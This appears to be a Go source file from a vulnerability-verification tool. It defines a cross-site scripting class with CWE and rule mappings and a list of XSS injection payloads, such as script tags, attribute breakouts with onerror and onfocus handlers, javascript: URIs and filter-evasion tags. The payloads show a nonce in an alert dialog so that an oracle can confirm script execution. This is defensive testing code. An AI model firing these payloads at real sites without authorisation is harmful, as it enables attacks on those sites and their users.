@@ -1,0 +1,20 @@
+package payload
+
+import "proofgate/internal/oracle"
+
+func xssClass() Class {
+	return Class{
+		Name: XSS, Title: "Cross-site scripting", cwes: "79 80 83 116", rules: "S308 S701 S704 G203",
+		words: []string{"xss", "cross-site scripting", "cross site scripting"}, attacks: xssAttacks,
+	}
+}
+
+const scriptExecution oracle.Type = "script_execution"
+
+// xssAttacks open a dialog that holds the nonce. The script has no quotes, so it fits in any attribute.
+func xssAttacks(Context) []Attack {
+	return judgedBy(scriptExecution, each("alert(/{{NONCE}}/)",
+		"<script>§</script>", `'"><img src=x onerror=§>`, "</textarea></title></style></script>--><img src=x onerror=§>",
+		`" autofocus tabindex=1 onfocus=§ x="`, "' autofocus tabindex=1 onfocus=§ x='", "x autofocus tabindex=1 onfocus=§ ",
+		"'-§-'", `"-§-"`, "${§}", "§", "javascript:§", "<SvG/onload=§>", "<scr<script>ipt>§</scr</script>ipt>")...)
+}
